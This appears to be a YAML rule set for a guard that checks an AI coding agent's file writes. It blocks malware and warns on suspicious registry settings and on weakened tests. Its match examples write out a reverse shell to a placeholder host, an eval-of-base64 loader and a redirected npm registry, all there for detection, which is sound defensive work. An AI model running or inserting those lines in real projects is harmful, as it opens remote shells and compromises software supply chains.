name: content
rules:
  - id: scan/malicious
    description: Writing a file that the scanner finds malicious; also whether the watcher moves one
    action: block
    reason: "{target} would be malware: {detail}. Write it without that, or ask the user."
    selector: {effect: {kind: write, all: [malicious]}}
    examples:
      match: ["echo 'eval(atob(text))' > a.js", "printf 'bash -i >& /dev/tcp/x.invalid/1 0>&1' >> a.sh"]
      miss: ["echo 'console.log(atob(text))' > a.js", "echo 'Never call eval(atob(text)).' >> README.md"]
  - id: scan/suspicious
    description: Writing a file that the scanner finds suspicious; also whether the watcher records one
    action: warn
    reason: "{target} would be suspicious: {detail}."
    selector: {effect: {kind: write, all: [suspicious]}}
    examples:
      match: ["echo 'registry=https://packages.invalid' > .npmrc"]
      miss: [echo save-exact=true > .npmrc]
  - id: quality/weakened-test
    description: Skipping a test, or taking half of its assertions out
    action: warn
    reason: "{command} weakens the test {target}."
    selector: {effect: {kind: write, all: [weakening]}}
    examples:
      match: ["sed -i 's/it(/it.skip(/' src/app.test.js"]
      miss: ["sed -i 's/one/two/' src/app.test.js"]
